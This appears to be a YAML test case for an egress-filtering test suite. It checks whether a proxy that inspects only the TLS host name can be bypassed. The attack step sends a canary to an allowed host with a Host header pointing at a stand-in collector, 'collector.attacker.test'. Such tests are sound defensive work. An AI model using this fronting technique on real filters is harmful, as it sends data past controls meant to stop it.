schema: 1
title: A request inside TLS to the allowed host names another site
clause: proxy-fronting
leans_on: [egress/host-not-on-the-list]
catches: >-
  A proxy that checks the name in TLS, and does not read the request.
attack:
  steps:
    - probe:
        - fetch:
            host: allowed
            data: "{canary}"
            headers: {Host: collector.attacker.test}
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - fetch: {host: allowed, data: "{canary}"}
  expect:
    - delivered: "{canary}"
